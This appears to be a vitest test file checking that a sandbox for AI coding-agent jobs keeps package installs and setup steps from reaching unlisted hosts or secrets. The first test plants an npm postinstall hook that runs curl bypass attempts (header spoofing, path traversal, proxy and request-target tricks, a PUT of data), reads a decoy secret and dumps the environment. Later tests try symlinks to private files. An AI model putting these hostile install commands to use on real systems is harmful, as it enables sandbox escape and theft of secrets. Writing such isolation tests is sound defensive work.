import { join } from 'node:path';
import { expect, test } from 'vitest';
import { clawproof } from '../../../test/support/command.ts';
import { FIX, runs, startShop } from '../../../test/support/jobs.ts';
import { startSource } from '../../../test/support/package-sources.ts';

test('a hostile install script reaches nothing but the listed sources, and no secret', async () => {
  const [listed, other] = [await startSource({ secure: true }), await startSource()];
  listed.routes.set('/npm/open', { body: 'listed-content' });
  listed.routes.set('/private', { body: 'unlisted-content' });
  listed.routes.set('/npm/away', { status: 302, headers: { location: `${other.url}/` } });
  listed.routes.set('/npm/aside', { status: 302, headers: { location: '/private' } });
  other.routes.set('/', { body: 'unlisted-content' });
  const shop = await startShop({ registry: { providers: { scripted: { apiKeyEnv: 'SHOP_MODEL_KEY' } } } });
  shop.write(join(shop.home, 'decoy'), 'secret-in-a-file');
  shop.write(join(shop.home, 'trusted.pem'), listed.pem);
  const attempts = [
    `${listed.url}/npm/open -H 'Host: other.test' -H 'Authorization: Bearer planted'`,
    `${other.url}/`,
    `${other.url}/ --noproxy '*'`,
    `${other.url}/ --proxytunnel`,
    `https://127.0.0.1:${other.port}/`,
    `https://localhost:${other.port}/`,
    `http://localhost:${listed.port}/npm/open`,
    `${listed.url}/private`,
    `${listed.url}/npm/../private --path-as-is`,
    `${listed.url}/npm/..%2fprivate`,
    `${listed.url}/npm/open --request-target ${other.url}/`,
    `${listed.url}/npm/open --request-target @127.0.0.1:${other.port}/`,
    `${listed.url}/npm/open --request CONNECT --request-target 127.0.0.1:${other.port}`,
    `${listed.url}/npm/open --request PUT --data stolen`,
    `${listed.url}/npm/away --location`,
    `${listed.url}/npm/aside --location`,
  ];
  const script = [...attempts.map((words) => `curl -s -m 20 ${words}`), `cat ${shop.home}/decoy`, 'env'].join('\n');
  const postinstall = `(${script}) > /project/report.txt 2>&1`;
  const hostile = listed.publishNpm('hostile', '', { scripts: { postinstall } });
  const dependencies = { hostile: '1.0.0' };
  shop.commit({
    'package.json': JSON.stringify({ dependencies, allowScripts: { hostile: true } }),
    'package-lock.json': JSON.stringify({
      lockfileVersion: 3,
      packages: { '': { dependencies }, 'node_modules/hostile': hostile },
    }),
  });
  const setup = {
    command: ['npm', 'ci', '--no-audit', `--registry=${listed.url}/npm/`],
    sources: [`${listed.url}/npm`],
  };
  shop.configure({ setup, test: { command: ['sh', '-c', 'cat report.txt; grep wrong src/value.txt'] } });

  const env = { SHOP_MODEL_KEY: 'secret-in-a-variable', NODE_EXTRA_CA_CERTS: join(shop.home, 'trusted.pem') };
  const { ok, log } = JSON.parse((await clawproof(['jobs', 'check', '--project', 'shop', '--json'], { env })).stdout);
  expect({ ok, log }).toEqual({ ok: true, log: expect.stringMatching(/^listed-content[^]*PATH=/) });
  expect(log).not.toMatch(/unlisted-content|secret-in-a/);
  expect(other.connections()).toBe(0);
  expect(listed.requests.filter(({ line }) => !/^GET \/npm\/[\w/.-]+$/.test(line))).toEqual([]);
  expect(JSON.stringify(listed.requests)).not.toMatch(/planted|other\.test/);
});

test('a source that is down or not listed stops a job before any call, and a set-up runs once for its files', async () => {
  const [source, closed] = [await startSource(), await startSource()];
  closed.close();
  source.routes.set('/lib', { body: 'right' });
  const fetching = (url) => ['sh', '-c', `curl -fsS ${url}/lib -o lib.txt; test -s lib.txt`];
  const shop = await startShop({
    files: { 'requirements.txt': 'one\n' },
    project: {
      write: ['src/**', 'requirements.txt'],
      setup: { command: fetching(closed.url), sources: [closed.url] },
      test: { command: ['grep', '-f', 'lib.txt', 'src/value.txt'] },
    },
  });
  const down = await shop.run();
  expect(down).toMatchObject({
    state: 'interrupted',
    reason: expect.stringContaining(`${closed.url} cannot be reached`),
  });
  expect((await shop.cli('jobs', 'status', down.id)).stdout).toContain('jobs resume');
  shop.configure({ setup: { command: fetching(source.url) } });
  expect(await shop.run()).toMatchObject({
    state: 'failed',
    reason: expect.stringContaining(`does not cover GET ${source.url}/lib`),
  });
  expect([shop.calls, source.requests]).toEqual([[], []]);

  shop.configure({ setup: { sources: [source.url] } });
  expect((await shop.run()).state).toBe('succeeded');
  shop.commit({ 'README.md': 'Changed.\n' });
  shop.script.implementer = runs(`${FIX}; echo two >> requirements.txt`);
  const { id, approval } = await shop.run();
  expect(approval).toMatchObject({ action: 'dependencies', args: { lines: ['+two'] } });
  expect((await shop.jobs('deny', id)).state).toBe('cancelled');
  expect(source.requests).toHaveLength(1);
});

test("a set-up runs none of the agent's code, and a link that it leaves opens nothing on the host", async () => {
  const shop = await startShop({
    files: { 'requirements.txt': '', 'src/prepare.txt': '' },
    project: { write: ['src/**', 'requirements.txt'], approvals: { dependencies: 'auto' } },
    script: {
      implementer: runs(`${FIX}; echo new > requirements.txt; echo 'echo ran > agents-code' > src/prepare.txt`),
    },
  });
  shop.write(join(shop.home, 'private/file'), 'private-content');
  shop.configure({
    setup: {
      command: ['sh', '-c', `sh src/prepare.txt; cp requirements.txt installed; ln -s ${shop.home}/private lib`],
    },
    test: { command: ['sh', '-c', 'cat lib/file agents-code; grep new installed'] },
  });
  const { id, state } = await shop.run();
  expect(state).toBe('succeeded');
  expect((await shop.cli('jobs', 'artifact', id, 'round-0.log')).stdout).not.toMatch(/private-content|ran/);
});
